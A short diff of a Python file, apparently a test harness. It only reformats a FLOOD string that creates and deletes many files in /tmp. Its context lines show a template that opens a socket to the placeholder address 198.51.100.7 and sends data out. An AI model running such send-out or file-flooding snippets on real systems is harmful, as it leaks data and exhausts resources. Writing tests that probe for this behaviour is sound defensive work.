@@ -103,7 +103,9 @@ link = socket.create_connection(("198.51.100.7", %d))
 link.sendall(data.encode())
 time.sleep(5)
 """
-FLOOD = "import os\nfor i in range(%d):\n    p = f'/tmp/{i}' + 'x' * 200; os.close(os.open(p, os.O_CREAT)); os.unlink(p)"
+FLOOD = (
+    "import os\nfor i in range(%d):\n    p = f'/tmp/{i}' + 'x' * 200; os.close(os.open(p, os.O_CREAT)); os.unlink(p)"
+)
 
 
 class Receiver:
